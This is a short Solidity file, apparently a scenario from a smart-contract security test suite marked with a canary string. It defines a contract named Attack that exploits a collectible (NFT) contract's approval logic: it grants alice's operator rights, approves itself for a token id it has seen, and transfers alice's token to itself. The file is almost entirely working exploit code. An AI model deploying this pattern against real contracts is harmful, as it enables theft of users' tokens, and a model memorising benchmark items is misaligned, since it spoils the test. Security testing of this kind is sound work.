// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Collectible {
    function approve(address to, uint256 id) external;
    function setApprovalForAll(address operator, bool approved) external;
    function transferFrom(address from, address to, uint256 id) external;
}

// Makes alice its operator, approves itself for her token, and takes it.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        Collectible nft = Collectible(target);
        address alice = Turns(msg.sender).addressOf("alice");
        uint256 kept = Turns(msg.sender).numbersSeen(0);
        nft.setApprovalForAll(alice, true);
        nft.approve(address(this), kept);
        nft.transferFrom(alice, address(this), kept);
    }
}
